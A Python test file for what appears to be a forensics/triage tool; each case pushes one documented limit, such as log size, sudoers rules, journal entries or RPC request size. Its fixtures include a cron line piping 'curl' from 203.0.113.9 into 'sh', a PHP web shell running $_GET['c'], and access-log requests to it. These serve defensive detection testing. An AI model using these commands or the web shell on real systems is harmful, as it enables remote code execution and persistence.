"""A case for each row of docs/limits.md, under the row's constant.

A case builds a host with `n` of the thing in an empty root, and says whether that was past the limit.
"""
import datetime
import gzip
import io
import json
import os
import pty
import re
import subprocess
import tarfile

import harness
import plant as drill
import plants_containers
import test_accounting
import test_audit
import test_packages
import test_sqlite
from agent import Agent
from harness import Answer, link, place, write
from journal_writer import Journal
from procfs import Proc, elf_header

CASES = {}
PASSWD = "root:x:0:0::/root:/bin/sh\nann:x:1000:1000::/home/ann:/bin/sh\n"
JOB = "* * * * * root curl -s http://203.0.113.9/x | sh\n"
JOURNAL = "/var/log/journal/" + "0" * 32 + "/{}.journal"
WTMPDB = "/var/lib/wtmpdb/wtmp.db"
NOON = 1719835200


def case(constant):
    def enter(function):
        CASES[constant] = function
        return function
    return enter


def call(root, *arguments, **options):
    return subprocess.run([*harness.program(), "--root", root, *map(str, arguments)], env={}, timeout=300,
                          **(options or {"capture_output": True}))


def ask(root, *arguments):
    done = call(root, *arguments, "--format", "jsonl")
    assert done.returncode == 0, done.stderr
    return Answer(done.stdout)


def gap(root, *arguments, about=""):
    return any(about in found["reason"] if about else found["cause"] == "limit"
               for found in ask(root, *arguments).gaps)


def refused(root, *arguments, about):
    done = call(root, *arguments)
    assert done.returncode == 0 or about in done.stderr.decode(), done.stderr
    return done.returncode != 0


def numbered(text, n):
    return "".join(text.replace("{}", str(i)) for i in range(n))


def sized(root, path, n, start=b"", mode=None):
    os.truncate(write(root, path, start, mode=mode), n)


def accepted(seconds, address="192.0.2.7"):
    return (f"{datetime.datetime.fromtimestamp(seconds, datetime.timezone.utc).isoformat()} "
            f"h sshd[7]: Accepted password for ann from {address} port 4 ssh2\n")


def gap_in_file(constant, path, contents, *arguments, about=""):
    """The commonest case: one file, and a gap."""
    def run(root, n):
        write(root, "/etc/passwd", PASSWD)
        write(root, path, contents(n))
        return gap(root, *arguments, about=about)
    CASES[constant] = run


def gap_in_files(constant, first, path, contents, *arguments):
    """`first` is the (path, contents) of a file that counts as one of them."""
    def run(root, n):
        write(root, "/etc/passwd", PASSWD)
        write(root, *first)
        for i in range(1, n):
            write(root, path.format(i), contents.replace("{}", str(i + 1)) if i < n - 1 else "")
        return gap(root, *arguments)
    CASES[constant] = run


gap_in_file("LINE_BYTES_MAX", "/f", lambda n: "a" * n + "\n", "read", "/f")
gap_in_file("LINE_GAPS_MAX", "/etc/crontab", lambda n: "?\n" * n, "persistence")
gap_in_file("LIST_ITEMS_MAX", "/etc/resolv.conf", lambda n: numbered("nameserver 2001:db8::{}\n", n), "host")
gap_in_file("login_summary.SLOTS_MAX * 5 / 8", "/var/log/auth.log", lambda n: "".join(
    accepted(NOON, f"2001:db8::{i + 1:x}").replace("Accepted", "Failed") for i in range(n)),
    "logins", "--summary", about="addresses")
gap_in_file("JOURNAL_ITEMS_MAX", JOURNAL.format("system"), lambda n: Journal().add(0, "m").add(
    1, "m", **{f"F{i}": "v" for i in range(n - len(Journal().add(0, "m").data))}).bytes(), "journal",
    about=" ")
gap_in_file("JOURNAL_MESSAGE_BYTES_MAX", JOURNAL.format("system"), lambda n: Journal().add(0,
                                                                                           "m" * n).bytes(),
            "journal")
gap_in_file("JOURNAL_VALUE_BYTES_MAX", JOURNAL.format("system"),
            lambda n: Journal().add(0, "m", _EXE="e" * n).bytes(), "journal")
gap_in_file("DAMAGE_GAPS_MAX", "/var/log/wtmp", lambda n: test_accounting.record() * 200 + (
    test_accounting.record(kind=99) + test_accounting.record()) * n, "logins", about="more places")
gap_in_file("ARGV_BYTES_MAX", "/var/log/audit/audit.log", lambda n: test_audit.syscall(1) + test_audit.line(
    "EXECVE", 1, f'argc=2 a0="{"a" * 40000}"') + test_audit.line("EXECVE", 1, f'a1="{"b" * (n - 40001)}"'),
    "history")
gap_in_file("WEB_CONFIG_BYTES_MAX", "/etc/nginx/nginx.conf", lambda n: "\n" * n, "requests")
gap_in_file("SSHD_KEY_RULES_MAX", "/etc/ssh/sshd_config",
            lambda n: numbered("Match User u{}\nAuthorizedKeysFile /k{}\n", n), "persistence")
gap_in_file("SUDO_RULES_SHOWN_MAX", "/etc/sudoers", lambda n: numbered("ann ALL=(root) /bin/p{}\n", n),
            "accounts")
gap_in_file("NAMES_MAX - 4", "/etc/group", lambda n: numbered("g{}:x:5{}:ann\n", n), "accounts")
gap_in_file("ACCOUNT_KEYS_MAX", "/home/ann/.ssh/authorized_keys",
            lambda n: "".join(drill.key_line(str(i)) for i in range(n)), "accounts")
gap_in_file("ALIAS_DEPTH_MAX - 1", "/etc/sudoers", lambda n: "".join(
    f"User_Alias A{i} = {f'A{i + 1}' if i < n - 1 else 'ann'}\n" for i in range(n)) + "A0 ALL=(ALL) ALL\n",
    "accounts")
gap_in_file("WEB_SCRIPT_BYTES_MAX", "/var/www/html/a.php", lambda n: "<?php".ljust(n, "\n"), "sweep")
gap_in_files("LOG_FILES_MAX - 1", ("/var/log/auth.log", ""), "/var/log/auth.log.{}", "", "logins")
gap_in_files("WEB_CONFIG_FILES_MAX", ("/etc/nginx/nginx.conf", "include /etc/nginx/d/*;\n"),
             "/etc/nginx/d/{}", "",
             "requests")
gap_in_files("SUDO_FILES_MAX", ("/etc/sudoers", "@includedir /etc/sudoers.d\n"), "/etc/sudoers.d/{}", "",
             "accounts")
gap_in_files("SSHD_INCLUDE_DEPTH_MAX", ("/etc/ssh/sshd_config", "Include /etc/ssh/1\n"), "/etc/ssh/{}",
             "Include /etc/ssh/{}\n", "persistence")


@case("param_memory.minimum")
def memory(root, n):
    """This limit is a floor, so a step past it goes down."""
    write(root, "/etc/passwd", PASSWD)
    return refused(root, "host", "--memory", (8 << 20) - n, about="--memory")


@case("PATH_BYTES_MAX - 1")
def path_bytes(root, n):
    write(root, "/f", "a\n")
    return refused(root, "read", "/" * (n - 1) + "f", about="/" * 100)


@case("PATH_DEPTH_MAX")
def path_depth(root, n):
    write(root, "/d" * n + "/f", "a\n")
    return refused(root, "read", "/d" * n + "/f", about="limit")


@case("PATH_LINKS_MAX")
def path_links(root, n):
    write(root, f"/{n}", "a\n")
    for i in range(n):
        link(root, f"/{i}", str(i + 1))
    return refused(root, "read", "/0", about="loop")


@case("HOLES_BYTES_MAX")
def holes(root, n):
    """The absent file stops the collection, if the first has not."""
    sized(root, "/f", n)
    done = call(root, "collect", "--collect", root / "store", "--case", "c", "--ticket", "t", "/f", "/absent")
    assert (b"of holes" in done.stderr) != (b"/absent" in done.stderr), done.stderr
    return b"of holes" in done.stderr


@case("EXPANSION_FREE_BYTES")
def expansion(root, n):
    """Zeros after the last member pad the file to a round size."""
    size = 200_000
    n += 200 * size
    block = b"a" * 4095 + b"\n"
    members = gzip.compress(block * 256) * (n >> 20) + gzip.compress((block * 256)[:n % (1 << 20)])
    assert len(members) <= size
    write(root, "/f.gz", members.ljust(size, b"\0"))
    return gap(root, "search", "x", "/f.gz", "--no-redact")


@case("CONTEXT_LINES_MAX")
def context(root, n):
    return refused(root, "search", "x", "/", "--context", n, about="--context")


@case("CMDLINE_BYTES_MAX")
def command_line(root, n):
    Proc(root).process(7, "p", "/bin/p", ["a" * (n - 1)])
    return gap(root, "processes")


@case("NAMED_LIBRARIES_MAX")
def libraries(root, n):
    proc = Proc(root)
    proc.process(7, "p", "/bin/p")
    proc.write("7/maps", numbered("7f00{}000-7f01{}000 r-xp 00000000 08:01 10{} /tmp/l{}.so\n", n))
    return len(ask(root, "processes", "--pid", 7).one(pid=7)["libraries"]) < n


def container(root, **options):
    identity = plants_containers.docker_container(root, "c", "image", ["/bin/p"], **options)
    return place(root, f"/var/lib/docker/containers/{identity}/config.v2.json")


@case("STATE_BYTES_MAX")
def container_state(root, n):
    state = container(root)
    state.write_text(state.read_text().ljust(n))
    return gap(root, "containers")


@case("container_draft.ITEMS_MAX")
def container_mounts(root, n):
    container(root, binds=[f"/srv/{i}:/m/{i}" for i in range(n)])
    return gap(root, "containers")


@case("JOURNAL_FILES_MAX")
def journal_files(root, n):
    for i in range(n):
        write(root, JOURNAL.format(i), Journal().add(i, "m").bytes())
    return gap(root, "journal")


@case("JOURNAL_OPEN_FILES_MAX")
def journals_at_one_moment(root, n):
    for i in range(n):
        write(root, JOURNAL.format(i), Journal().add(i, f"a{i}").add(1000 + i, f"b{i}").add(2000,
                                                                                            f"c{i}").bytes())
    times = ask(root, "journal").column("time")
    assert len(times) == 3 * n
    return times != sorted(times)


@case("SQLITE_COLUMNS_MAX")
def columns(root, n):
    test_sqlite.connect(root, WTMPDB, test_sqlite.WTMP_TABLE[:-1] + numbered(", c{}", n - 8) + ")").close()
    return gap(root, "logins")


@case("ROW_BYTES_MAX")
def row(root, n):
    """The record's header and the other values take 38 bytes."""
    database = test_sqlite.connect(root, WTMPDB, test_sqlite.WTMP_TABLE)
    test_sqlite.add_sessions(database, ["u" * (n - 38)])
    database.close()
    return gap(root, "logins")


@case("OPEN_EVENTS_MAX")
def interleaved_events(root, n):
    test_audit.plant(root, [line for lines in zip(*(test_audit.event(i + 1, "ls", str(i)) for i in range(n)))
                            for line in lines])
    answer = ask(root, "history")
    return answer.column("cwd") != ["/tmp"] * n


@case("UNIT_DROP_INS_MAX")
def drop_ins(root, n):
    write(root, "/etc/systemd/system/a.service", "[Service]\nExecStart=/bin/a\n")
    for i in range(n):
        write(root, f"/etc/systemd/system/a.service.d/{i}.conf", "[Service]\n")
    return gap(root, "persistence")


def lost_target(root):
    return "runs_from_temp_dir" not in ask(root, "persistence")[-1]["hints"]


@case("ENVIRONMENT_LINES_MAX")
def environment_lines(root, n):
    write(root, "/etc/default/a", "A=1\n" * (n - 1) + "P=/tmp/p\n")
    write(root, "/etc/systemd/system/a.service",
          "[Service]\nEnvironmentFile=/etc/default/a\nExecStart=/bin/sh $P\n")
    return lost_target(root)


@case("VARIABLES_MAX")
def variables(root, n):
    write(root, "/etc/rc.local", "#!/bin/sh\nP=/tmp/p\n" + numbered("V{}=1\n", n - 1) + "$P\n")
    return lost_target(root)


@case("VARIABLE_BYTES_MAX")
def variable_bytes(root, n):
    write(root, "/etc/rc.local", f"#!/bin/sh\nP={'/tmp/'.ljust(n - 1, 'p')}\n$P\n")
    return lost_target(root)


def follow(root, *scripts):
    write(root, "/etc/crontab", "* * * * * root /opt/0\n")
    for i, script in enumerate(scripts):
        write(root, f"/opt/{i}", "#!/bin/sh\n" + script, mode=0o755)
    return gap(root, "persistence")


CASES["FOLLOW_DEPTH_MAX"] = lambda root, n: follow(root, *(f"/opt/{i}\n" for i in range(1, n)), "")
CASES["FOLLOW_FILES_MAX"] = lambda root, n: follow(root, "".join(f"/opt/{i}\n" for i in range(1, n)),
                                                   *[""] * (n - 1))
CASES["FOLLOW_FILE_BYTES_MAX"] = lambda root, n: follow(root, ("#" * 99 + "\n") * ((n - 10) // 100)
                                                        + "\n" * ((n - 10) % 100) + ":\n")
CASES["FOLLOW_LINES_MAX"] = lambda root, n: follow(root, ":\n" * n)


@case("REPOSITORY_DEPTH_MAX")
def repository_depth(root, n):
    write(root, "/etc/passwd", PASSWD)
    write(root, "/srv" + "/d" * n + "/.git/hooks/post-merge", "#!/bin/sh\n/tmp/p\n", mode=0o755)
    return not ask(root, "persistence")


@case("REPOSITORY_DIRECTORIES_MAX")
def repository_directories(root, n):
    write(root, "/etc/passwd", PASSWD)
    for i in range(n):
        os.makedirs(root / f"srv/{i}")
    return gap(root, "persistence")


@case("HASH_FILE_BYTES_MAX")
def hashed_for_a_package(root, n):
    test_packages.install(root, "demo", {"/opt/f": "a"})
    sized(root, "/opt/f", n)
    return gap(root, "packages", "--verify")


@case("file_signs.HASHED_BYTES_MAX")
def hashed_in_a_sweep(root, n):
    sized(root, "/tmp/p", n, elf_header(), 0o755)
    return gap(root, "sweep")


@case("PLACE_ENTRIES")
def entries_in_triage(root, n):
    first = write(root, "/tmp/0")
    for i in range(1, n):
        os.link(first, f"{root}/tmp/{i}")
    return gap(root, "triage", about="too many files")


@case("RPM_STORE_BYTES_MAX")
def rpm_database(root, n):
    sized(root, "/var/lib/rpm/Packages", n)
    return gap(root, "packages")


@case("EXCLUSIONS_BYTES_MAX - 1")
def exclusions(root, n):
    """A pattern is kept with two bytes more."""
    test_packages.install(root, "demo", {"/opt/f": "a"})
    os.unlink(root / "opt/f")
    write(root, "/etc/dpkg/dpkg.cfg", f"path-exclude=/opt/*\npath-exclude={'/'.ljust(n - 10, 'x')}\n")
    return "missing" in str(ask(root, "packages", "--verify"))


@case("provenance.ALIAS_DEPTH")
def linked_directory(root, n):
    place(root, "/real/f")
    link(root, "/d" * n, "../" * (n - 1) + "real")
    test_packages.install(root, "demo", {"/d" * n + "/f": "a"})
    return ask(root, "info", "/real/f")[0]["provenance"] == "unpackaged"


@case("NOTES_MAX")
def unused_indicators(root, n):
    listed = write(root, "/list", "192.0.2.7\n" + numbered("??? {}\n", n))
    return b"more are not used" in call(root, "host", "--ioc", listed).stderr


@case("LISTED_DEPTH_MAX")
def listed_path(root, n):
    write(root, "/root/.bash_history", "cat " + "/d" * n + "\n")
    return "ioc_match" not in ask(root, "history", "--ioc", write(root, "/list", "/d" * n + "\n"))[0]["hints"]


def plant_jobs(root, times):
    """Findings of root's, which share nothing else."""
    for i, seconds in enumerate(times):
        os.utime(write(root, f"/etc/cron.d/{i}", JOB.replace("203.0.113.9/x", f"[2001:db8::{i + 1}]/{i}")),
                 (seconds, seconds))


def findings(root):
    return ask(root, "triage").where(type="finding")


@case("FINDINGS_MAX")
def many_findings(root, n):
    plant_jobs(root, [NOON] * n)
    return len(findings(root)) < n


@case("EVIDENCE_BYTES_MAX")
def evidence(root, n):
    command = "curl -s http://203.0.113.9/x | sh -s ".ljust(n, "a")
    write(root, "/etc/cron.d/a", f"* * * * * root {command}\n")
    shown = findings(root)[0]["evidence"]
    assert "cut]" in shown or len(shown) == n, len(shown)
    return "cut]" in shown


@case("STORIES_MAX")
def stories(root, n):
    plant_jobs(root, [NOON + 86400 * (i // 2) for i in range(2 * n)])
    return len({event["story"] for event in ask(root, "triage").where(type="event")} - {None}) < n


@case("STORY_ROOT_SECONDS")
def roots_neighbours(root, n):
    plant_jobs(root, [NOON, NOON + n])
    return len(set(findings(root).column("story"))) == 2


@case("STORY_LOGIN_SECONDS")
def opening_login(root, n):
    write(root, "/etc/passwd", PASSWD)
    os.utime(write(root, "/var/spool/cron/crontabs/ann", JOB.replace("root ", "")), (NOON, NOON))
    write(root, "/var/log/auth.log", accepted(NOON - n))
    return not ask(root, "triage").where(type="event", story=1, source="/var/log/auth.log")


@case("FINDING_STEPS_MAX")
def steps_of_a_finding(root, n):
    plant_jobs(root, [NOON])
    write(root, "/root/.bash_history", "".join(f"#{NOON - 86400 + i}\nping -c {i} 2001:db8::1\n"
                                               for i in range(n)))
    return len(ask(root, "triage").where(type="event", story=1, source="/root/.bash_history")) < n


@case("SHELL_ADDRESSES_MAX")
def web_shell_addresses(root, n):
    write(root, "/var/www/html/a.php", "<?php system($_GET['c']);\n")
    write(root, "/var/log/nginx/access.log",
          numbered('192.0.2.1{} - - [01/Jul/2024:12:00:00 +0000] "GET /a.php?c=id HTTP/1.1" 200 5\n', n))
    return len(findings(root)[0]["addresses"]) < n


def on_terminal(root):
    ours, its = pty.openpty()
    process = subprocess.Popen([*harness.program(), "--root", root], stdout=its, stderr=subprocess.DEVNULL,
                               env={})
    os.close(its)
    shown = b""
    try:
        while more := os.read(ours, 65536):
            shown += more
    except OSError:
        pass
    os.close(ours)
    assert process.wait() == 0
    return shown.decode()


@case("SCREEN_FINDINGS_MAX")
def findings_on_a_terminal(root, n):
    plant_jobs(root, [NOON] * n)
    return "and more:" in on_terminal(root)


@case("SCREEN_GAPS_MAX")
def gaps_on_a_terminal(root, n):
    drill.plant(root)
    for i in range(n - len(ask(root, "triage").gaps)):
        write(root, f"/etc/cron.d/{i}", "\n" * i + "?\n")
    return bool(re.search(r"and \d+ more[^:]*$", on_terminal(root).split("Coverage")[-1]))


def left_off_the_page(root, command):
    return f"'{command}' lists" in call(root, "--format", "html").stdout.decode().replace("\\u0027", "'")


@case("BACKDROP_RECORDS_MAX")
def processes_on_the_page(root, n):
    proc = Proc(root)
    for pid in range(n):
        proc.process(pid + 3, "p", "/bin/p")
    return left_off_the_page(root, "processes")


@case("BACKDROP_ADDRESSES_MAX")
def addresses_on_the_page(root, n):
    write(root, "/var/log/auth.log", "".join(accepted(NOON + i, f"192.0.2.{i + 1}") for i in range(n)))
    return left_off_the_page(root, "logins --summary")


def collect(root, count=1, case_id="c", ticket="t", *, about):
    for i in range(count):
        write(root, f"/{i}", "a")
    return refused(root, "collect", "--collect", root.parent / "store", "--case", case_id, "--ticket", ticket,
                   *(f"/{i}" for i in range(count)), about=about)


CASES["COLLECTION_FILES_MAX"] = lambda root, n: collect(root, n, about="20")
CASES["CASE_BYTES_MAX"] = lambda root, n: collect(root, case_id="c" * n, about="no case id")
CASES["TICKET_BYTES_MAX"] = lambda root, n: collect(root, ticket="t" * n, about="a ticket is")


@case("EXTENTS_MAX")
def extents(root, n):
    with open(place(root, "/var/log/auth.log"), "wb") as file:
        for i in range(n):
            file.seek(i * 16384)
            file.write(b"\n" * 4096)
    answer = ask(root, "snapshot", "--collect", root.parent / "store", "--case", "c", "--ticket", "t")
    return ("/var/log/auth.log", "limit") in answer.causes()


@case("PAX_BYTES_MAX")
def pax_header(root, n):
    """The record is "SIZE comment=VALUE\\n"."""
    with tarfile.open(root / "a.tar", "w", format=tarfile.PAX_FORMAT) as tar:
        for name, headers in (("etc/a", {}), ("etc/b", {"comment": "c" * (n - len(f"{n} comment=\n"))})):
            member = tarfile.TarInfo(name)
            member.pax_headers = headers
            tar.addfile(member, io.BytesIO())
    return len(ask(root / "a.tar", "ls", "/etc")) < 2


def rpc_error(root, identity="1", value="0", size=0):
    """Without the value, a request has 10 tokens and 2 levels."""
    request = f'{{"jsonrpc":"2.0","id":{identity},"method":"ping","params":{{"x":{value}}}'
    with Agent(root) as agent:
        agent.send(request.ljust(size - 1).encode() + b"}\n")
        return "error" in agent.reply()


CASES["inbox.REQUEST_BYTES_MAX"] = lambda root, n: rpc_error(root, size=n)
CASES["REQUEST_TOKENS_MAX"] = lambda root, n: rpc_error(root, value=json.dumps([0] * (n - 11)))
CASES["JSON_DEPTH_MAX"] = lambda root, n: rpc_error(root, value="[" * (n - 2) + "]" * (n - 2))
CASES["ID_BYTES_MAX"] = lambda root, n: rpc_error(root, identity=json.dumps("i" * (n - 2)))
